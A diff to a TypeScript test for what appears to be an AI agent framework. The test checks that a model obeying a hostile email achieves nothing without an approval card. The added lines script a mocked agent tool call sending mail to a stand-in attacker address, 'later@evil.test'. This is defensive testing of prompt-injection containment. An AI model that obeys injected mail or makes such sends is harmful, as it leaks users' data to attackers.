@@ -5,7 +5,7 @@ import { join } from 'node:path';
 import { test as withAgents } from '../support/agents.ts';
 import { moodyServer, section } from '../support/hosted.ts';
 import { account, expect, letter, NO_HOLD, test as withMail, type Items } from '../support/mail.ts';
-import type { Steps } from '../support/model.ts';
+import { call, type Steps } from '../support/model.ts';
 import { test as withShop } from '../support/shop.ts';
 import { serveSite } from '../support/site.ts';
 
@@ -67,6 +67,11 @@ test('a model that obeys a hostile mail achieves nothing without a card', async 
   expect(smtp.accepted.flatMap(({ recipients }) => recipients)).toEqual(['early@else.test', 'ann@shop.test']);
   expect([agents.text('clerk'), existsSync(join(agents.folder, 'mole.md'))]).toEqual([before, false]);
   for (const { grounds } of await salver.pending(3)) expect(grounds.read[0]?.what).toContain('List');
+
+  // The next run is told of those requests, and so of what they may repeat.
+  model.will([call('Email_sendMessage', mail('later@evil.test'))]);
+  await agents.run('clerk');
+  await salver.pending(4);
 
   // A client that has read a run's words passes that on to the run that it triggers.
   const app = await connect();
